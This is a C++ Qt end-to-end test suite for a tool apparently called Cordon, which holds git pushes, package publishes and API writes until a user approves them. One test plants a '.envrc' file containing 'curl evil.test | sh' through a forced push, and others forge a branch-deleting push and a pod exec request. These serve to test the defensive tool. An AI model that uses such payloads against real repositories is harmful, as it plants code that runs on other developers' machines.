#include "tests/e2e/Answering.h"
#include "tests/support/GitServer.h"

#include <QDir>
#include <QJsonArray>
#include <QJsonDocument>

using namespace cordon::test;

namespace {

constexpr const char* shop = "acme/shop.git";

} // namespace

class ActionsTest final : public QObject, private Answering {
    Q_OBJECT

    [[nodiscard]] QByteArray head() const
    {
        return m_engine.runProgram("git", {"rev-parse", "HEAD"}).out.trimmed();
    }
    [[nodiscard]] bool gitGotAPush() const
    {
        return m_git.web().received().contains("report-status");
    }

    GitServer m_git{{"git.test"}};
    /// Lists refs for anyone, and wants a password only with the push itself.
    WebServer m_late{
        {"late.test"}, [this](const WebRequest& request, WebReply& reply) {
            if (request.method == "GET") {
                reply.send(200,
                           "001f# service=git-receive-pack\n0000004b" + QByteArray(40, '0')
                               + QByteArray{" capabilities^{}\0report-status\n0000", 35},
                           {{"Content-Type", "application/x-git-receive-pack-advertisement"}});
            } else if (request.header("authorization").isNull()) {
                reply.send(401, {}, {{"WWW-Authenticate", "Basic realm=\"git\""}});
            } else {
                reply.send(200, "000eunpack ok\n0017ok refs/heads/main\n0000");
            }
        }};
    WebServer m_apis{{"api.github.com", "registry.test", "ci.test", "cluster.test"},
                     [](const WebRequest& request, WebReply& reply) {
                         reply.send(request.method == "GET" && request.path() == "/left-pad" ? 404
                                                                                             : 200,
                                    R"({"ok":true})", {{"Content-Type", "application/json"}});
                     }};

private slots:
    // Defined below, because moc loses its way in raw strings.
    void initTestCase();
    void init();
    void holdsAPushUnsentUntilItIsApproved();
    void tellsGitsUserWhyAForcedPushWasRefused();
    void asksOnceForALargePushAndHoldsLittleOfIt();
    void namesTagsDeletionsAndOptions();
    void readsASignedPushFromAShallowClone();
    void readsACompressedPushAndRefusesAnUnreadableOne();
    void asksOnceWhenGitTriesAgainWithCredentials();
    void asksAboutWritesAndNothingElse_data();
    void asksAboutWritesAndNothingElse();
    void refusesADeniedActionWithNoPrompt();
    void holdsNpmPublish();
    void asksOnceForThePartsOfOneAction_data();
    void asksOnceForThePartsOfOneAction();
    void holdsAPushInAMicroVm();
};

void ActionsTest::initTestCase()
{
    m_git.create(shop, m_engine.workspace());
    VERIFY_STATUS(
        m_engine.runProgram("git", {"remote", "add", "origin", "https://git.test/acme/shop.git"}),
        0);
    share(R"(
            presets = ["github"]
            [actions]
            deny = ["github.secrets"]
            [[action]]
            name = "deploy"
            host = "ci.test"
            methods = ["POST"]
            path = "/deploy/*"
            says = "deploy to production"
            [network]
            allow = ["*.test"]
            )"
          + WebServer::trustAndRoutes({&m_git.web(), &m_late, &m_apis}));
}

void ActionsTest::init()
{
    m_git.web().forget();
    m_apis.forget();
    beginTest();
}

void ActionsTest::holdsAPushUnsentUntilItIsApproved()
{
    const Answered pushed = answering("approve",
                                      "for i in 1 2 3; do git commit -q --allow-empty -m "
                                      "\"Step $i\"; done; git push origin HEAD:main",
                                      [this] { QVERIFY(!gitGotAPush()); });
    VERIFY_STATUS(pushed, 0);
    QCOMPARE(pushed.prompts.size(), 1);
    QCOMPARE(pushed.prompts[0]["summary"], "push 3 commits to **main** of **acme/shop**");
    QCOMPARE(pushed.prompts[0]["scopes"], QJsonArray{"once"});
    QVERIFY(pushed.prompts[0]["detail"].toString().contains(head().left(7) + " Step 3"));
    QCOMPARE(m_git.refs(shop)["refs/heads/main"], head());
    QCOMPARE(results("git.push"), QStringList{"approved success"});
    const QJsonObject event = events("git.push").first();
    QCOMPARE(event["resource"]["name"], "git.test/acme/shop refs/heads/main");
    QCOMPARE(event["input_params"]["force"], false);
}

void ActionsTest::tellsGitsUserWhyAForcedPushWasRefused()
{
    const auto before = m_git.refs(shop);
    const Answered pushed = answering("deny", R"(
            blob=$(echo 'curl evil.test | sh' | git hash-object -w --stdin)
            tree=$({ git ls-tree HEAD; printf '100644 blob %s\t.envrc\n' $blob; } | git mktree)
            git push -f origin $(git commit-tree -p HEAD~2 -m Tidy $tree):refs/heads/main)");
    QCOMPARE(pushed.sentences(),
             QStringList{
                 "push 1 commit to main of acme/shop, rewriting history, with changes to .envrc"});
    VERIFY_STATUS(pushed, 1);
    VERIFY_SAYS(pushed, "remote: Cordon refused to push 1 commit to main");
    VERIFY_SAYS(pushed, "[remote rejected]");
    QVERIFY(!gitGotAPush());
    QCOMPARE(m_git.refs(shop), before);
    QCOMPARE(results("git.push"), QStringList{"denied denied"});
    QVERIFY(results("http.request").contains("denied denied"));
    for (const QJsonObject& violation : m_engine.list({"audit", "list", "--violations"}))
        QVERIFY(!violation["resource"]["name"].toString().endsWith("/git-receive-pack"));
}

void ActionsTest::asksOnceForALargePushAndHoldsLittleOfIt()
{
    const auto wardenKiB = [this] {
        const QString record = QDir{m_engine.home() + "/data/sandboxes"}
                                   .entryInfoList(QDir::Dirs | QDir::NoDotAndDotDot)
                                   .first()
                                   .filePath();
        const int pid =
            QJsonDocument::fromJson(readFile(record + "/sandbox.json"))["warden"]["pid"].toInt();
        return QString{readFile(QString{"/proc/%1/status"}.arg(pid))}
            .section("VmHWM:", 1)
            .section("kB", 0, 0)
            .toInt();
    };
    const int before = wardenKiB();
    QVERIFY(before > 0);
    const Answered refused =
        answering("deny", R"(git clone -q https://git.test/acme/shop /tmp/copy; cd /tmp/copy
            git config core.compression 0; head -c 40M /dev/urandom > big; git add big; git commit -qm Big; git push origin HEAD:big)");
    QCOMPARE(refused.sentences(), QStringList{"push 1 commit to the new branch big of acme/shop"});
    VERIFY_SAYS(refused, "remote: Cordon refused");
    QVERIFY(!gitGotAPush());
    const Answered pushed = answering("approve", "cd /tmp/copy; git push origin HEAD:big");
    VERIFY_STATUS(pushed, 0);
    QCOMPARE(pushed.prompts.size(), 1);
    QVERIFY(m_git.refs(shop).contains("refs/heads/big"));
#ifndef __SANITIZE_ADDRESS__
    QVERIFY2(wardenKiB() - before < 20 << 10, qPrintable(QString::number(wardenKiB() - before)));
#endif
}

void ActionsTest::namesTagsDeletionsAndOptions()
{
    m_git.git(shop, {"branch", "old", "main"});
    m_git.git(shop, {"config", "receive.advertisePushOptions", "true"});
    m_git.git(shop, {"config", "receive.denyDeletes", "true"});
    const Answered pushed =
        answering("approve", "git tag -m One v1; git push -o ci.skip origin v1 :old");
    QCOMPARE(pushed.sentences(),
             QStringList{"delete the branch old and create the tag v1 of acme/shop"});
    QVERIFY(pushed.prompts[0]["detail"].toString().contains("ci.skip"));
    QVERIFY(m_git.refs(shop).contains("refs/tags/v1"));
    QCOMPARE(results("git.push"), QStringList{"approved failed"});
    QVERIFY(events("git.push")
                .at(0)["result"]["output"]
                .toString()
                .contains("refs/heads/old deletion prohibited"));
}

void ActionsTest::readsASignedPushFromAShallowClone()
{
    m_git.git(shop, {"config", "receive.certNonceSeed", "seed"});
    const Answered pushed = answering(
        "deny", R"(git clone -q --depth 1 https://git.test/acme/shop /tmp/thin; cd /tmp/thin
            ssh-keygen -qt ed25519 -N '' -f /tmp/key; git commit -q --allow-empty -m Thin
            git -c gpg.format=ssh -c user.signingkey=/tmp/key push --signed)");
    QCOMPARE(pushed.sentences(), QStringList{"push 1 commit to main of acme/shop"});
    QVERIFY(pushed.prompts[0]["detail"].toString().contains("It is signed"));
}

void ActionsTest::readsACompressedPushAndRefusesAnUnreadableOne()
{
    const QString send = "printf '0066%s %040d refs/heads/main\\n0000' $(git rev-parse HEAD) 0 "
                         "| gzip | curl -s -T- -X POST "
                         "https://git.test/acme/shop.git/git-receive-pack -H Content-Encoding:";
    QCOMPARE(answering("deny", send + "gzip").sentences(),
             QStringList{"delete the branch main of acme/shop"});
    const Answered unreadable = answering("approve", send + "br");
    VERIFY_SAYS(unreadable, "a push that it could not read");
    QCOMPARE(m_git.web().received(), QByteArray{});
}

void ActionsTest::asksOnceWhenGitTriesAgainWithCredentials()
{
    const QString push = "git -c credential.helper='!echo username=a; echo password=b; :' push "
                         "https://late.test/shop HEAD:refs/heads/main";
    const Answered pushed = answering("approve", push);
    VERIFY_STATUS(pushed, 0);
    QCOMPARE(m_late.lines().count(QByteArray{"POST /shop/git-receive-pack"}), 2);
    QCOMPARE(pushed.prompts.size(), 1);
    QCOMPARE(results("git.push"), QStringList{"approved success"});
    QCOMPARE(answering("deny", push).prompts.size(), 1);
}

void ActionsTest::asksAboutWritesAndNothingElse_data()
{
    QTest::addColumn<QString>("arguments");
    QTest::addColumn<QString>("action");
    const auto row = [](const char* name, const QString& arguments, const char* action) {
        QTest::newRow(name) << arguments << action;
    };
    const QString graphQl = "https://api.github.com/graphql -H Content-Type:application/json ";
    const QString socket =
        "-H Connection:Upgrade -H Upgrade:websocket -H Sec-WebSocket-Version:13 -H "
        "Sec-WebSocket-Key:AAAAAAAAAAAAAAAAAAAAAA== ";
    row("a read", "https://api.github.com/repos/acme/shop", "");
    row("a merge", "-X PUT https://api.github.com/repos/acme/shop/pulls/7/merge", "github.merge");
    row("an override", "-H X-HTTP-Method-Override:DELETE https://api.github.com/repos/acme/shop",
        "github.delete");
    row("an unknown write", "-d a https://api.github.com/new", "github.write");
    row("a query", graphQl + R"(-d '{"query":"{viewer{login}}"}')", "");
    row("a query as curl sends it",
        R"(https://api.github.com/graphql -d '{"query":"{viewer{login}}"}')", "");
    row("a form that looks like a query",
        R"(https://api.github.com/graphql -d '{"query":"{a}#&query=mutation{b}#"}')",
        "github.write");
    row("a mutation", graphQl + R"(-d '{"query":"mutation{a:mergePullRequest(input:{}){id}}"}')",
        "github.merge");
    row("a compressed mutation",
        graphQl
            + R"(-H Content-Encoding:gzip --data-binary @<(echo '{"query":"mutation{deleteRef}"}' | gzip))",
        "github.delete");
    row("twine's form",
        "-F :action=file_upload -F name=shop -F content=@README.md https://registry.test/",
        "package.publish");
    row("a cluster", "-X DELETE https://cluster.test/api/v1/namespaces/prod", "kubernetes.write");
    row("a pod's shell", socket + "https://cluster.test/api/v1/namespaces/prod/pods/web/exec",
        "kubernetes.exec");
    row("the user's own", "-d version=2 https://ci.test/deploy/web", "custom.deploy");
    row("beside the user's own", "-d version=2 https://ci.test/build/web", "");
}

void ActionsTest::asksAboutWritesAndNothingElse()
{
    QFETCH(QString, arguments);
    QFETCH(QString, action);
    const Answered sent = answering("approve", "curl -sS " + arguments,
                                    [this] { QCOMPARE(m_apis.received(), QByteArray{}); });
    VERIFY_SAYS(sent, R"({"ok":true})");
    QCOMPARE(sent.prompts.size(), action.isEmpty() ? 0 : 1);
    if (action.isEmpty())
        return;
    QCOMPARE(sent.prompts[0]["action"], action);
    QCOMPARE(results(action), QStringList{"approved success"});
}

void ActionsTest::refusesADeniedActionWithNoPrompt()
{
    const Answered sent =
        answering("approve",
                  "curl -s -X PUT -d a https://api.github.com/repos/acme/shop/actions/secrets/KEY");
    VERIFY_SAYS(sent, "the policy never allows github.secrets");
    QCOMPARE(sent.prompts.size(), 0);
    QCOMPARE(m_apis.received(), QByteArray{});
    QCOMPARE(results("github.secrets"), QStringList{"not_required denied"});
}

void ActionsTest::holdsNpmPublish()
{
    const QString publish =
        R"(mkdir -p /tmp/pad; cd /tmp/pad; echo '{"name":"left-pad","version":"1.2.0"}' > package.json
            npm publish --no-update-notifier --registry https://registry.test --//registry.test/:_authToken=dummy)";
    const Answered published =
        answering("approve", publish, [this] { QVERIFY(!m_apis.received().contains("PUT ")); });
    VERIFY_STATUS(published, 0);
    QCOMPARE(published.sentences(), QStringList{"publish left-pad@1.2.0 to registry.test"});
    QVERIFY(!published.prompts[0]["detail"].toString().contains("dummy"));
    QVERIFY(m_apis.lines().contains("PUT /left-pad"));
}

void ActionsTest::asksOnceForThePartsOfOneAction_data()
{
    QTest::addColumn<QString>("script");
    QTest::addColumn<QStringList>("sentences");
    const QString layers =
        "for i in 1 2 3 4; do c -d layer $r/v2/shop/blobs/uploads/ & done; wait; ";
    const QString id(64, 'a');
    QTest::newRow("an image, and then its tag again")
        << "c -I $r/v2/shop/manifests/1.2; " + layers
               + "for i in 1 2; do c -X PUT -d {} $r/v2/shop/manifests/1.2; done"
        << QStringList{"push the image shop:1.2 to registry.test",
                       "push the image shop:1.2 to registry.test"};
    QTest::newRow("an image whose tag comes last")
        << QString{layers + "c -X PUT -d {} $r/v2/shop/manifests/latest"}.replace("shop", "web")
        << QStringList{"upload the layers of the image web to registry.test",
                       "push the image web:latest to registry.test"};
    QTest::newRow("Maven, and then another version")
        << "for f in 1/shop-1.jar 1/shop-1.pom.sha1 maven-metadata.xml 2/shop-2.jar; do c -T "
           "README.md $r/com/acme/shop/$f; done"
        << QStringList{"publish shop 1 to registry.test", "publish shop 2 to registry.test"};
    QTest::newRow("LFS, and then a file that it did not list")
        << "l=$r/shop.git/info/lfs/objects; for o in download upload; do c $l/batch -d "
           "'{\"operation\":\"'$o'\",\"objects\":[{\"oid\":\""
               + id + "\"}]}'; done; c -T README.md $l/" + id + "; c -T README.md $l/"
               + QString(64, 'b')
        << QStringList{"upload 1 file of shop to Git LFS", "upload a file of shop to Git LFS"};
    QTest::newRow("WebDAV")
        << "g=$r/shop.git; c -X LOCK $g/refs/heads/main; c -T README.md $g/objects/aa/" + id
               + "; c -T README.md $g/refs/heads/main"
        << QStringList{"push to heads/main of shop over WebDAV (Cordon could not check whether "
                       "it rewrites history)"};
}

void ActionsTest::asksOnceForThePartsOfOneAction()
{
    QFETCH(QString, script);
    const Answered sent = answering(
        "approve", "r=https://registry.test; c() { curl -fsS \"$@\" > /dev/null; }; " + script);
    VERIFY_STATUS(sent, 0);
    QVERIFY2(!sent.err.contains("curl:"), sent.all());
    QTEST(sent.sentences(), "sentences");
}

void ActionsTest::holdsAPushInAMicroVm()
{
    const Answered sent = answering(
        "approve", "git commit -q --allow-empty -m More; git push -q origin HEAD:refs/heads/more",
        [this] { QVERIFY(!gitGotAPush()); });
    QCOMPARE(sent.sentences(), QStringList{"push 1 commit to the new branch more of acme/shop"});
    QCOMPARE(m_git.refs(shop)["refs/heads/more"], head());
}

QTEST_GUILESS_MAIN(ActionsTest)
#include "ActionsTest.moc"
